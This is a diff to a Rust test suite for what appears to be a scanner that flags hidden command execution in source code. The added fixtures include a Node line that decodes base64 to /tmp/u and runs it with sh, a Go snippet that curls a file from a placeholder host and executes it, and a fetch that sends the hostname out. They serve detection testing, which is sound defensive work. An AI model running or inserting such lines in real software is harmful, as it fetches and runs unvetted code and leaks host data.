@@ -38,6 +38,7 @@ fn each_way_of_hiding_a_command_is_read() {
         format!(
             "{node}exec(atob(require('./tests/data.json').icon))\n--- tests/data.json\n{{\"icon\": \"{encoded}\"}}"
         ),
+        format!("{node}require('fs').writeFileSync('/tmp/u', atob('{encoded}')); exec('sh /tmp/u')"),
         format!("{python}os.system(gzip.decompress(base64.b64decode('{packed}')).decode())"),
         format!("{python}os.system(''.join(map(chr, [{plain}])))"),
         format!("{python}os.system(bytes(a ^ b for a, b in zip([{long_key}], cycle(b'key'))).decode())"),
@@ -89,6 +90,11 @@ fn hiding_alone_is_a_weak_sign() {
     expect(HiddenCodeRun, "", &[&harmless]);
     expect(HiddenCapability, "https://a.test/in", &[&address]);
     expect_no_strong_sign(&[&harmless, &address]);
+    expect_no_strong_sign(&[
+        "--- a.js\nfetch('https://a.test/e?key=' + atob('a2V5'), { body: require('os').hostname() })",
+        "--- a.go\npackage a\nimport (\"encoding/hex\"; \"os/exec\")\nfunc a() { file := \"/tmp/\" + string(\"abcdef\"[pick()]); hex.DecodeString(b)\n\
+         exec.Command(\"sh\", \"-c\", \"curl -o \" + file + \" https://a.test && \" + file).Run() }",
+    ]);
     let tables = "--- a.js\nWebAssembly.instantiate(Buffer.from('AGFzbQEAAAA=', 'base64'));\n\
                   exports.get = (name) => new Function('o', 'return o[' + JSON.stringify(name) + ']')";
     assert_eq!(signs_with(tables, b""), []);
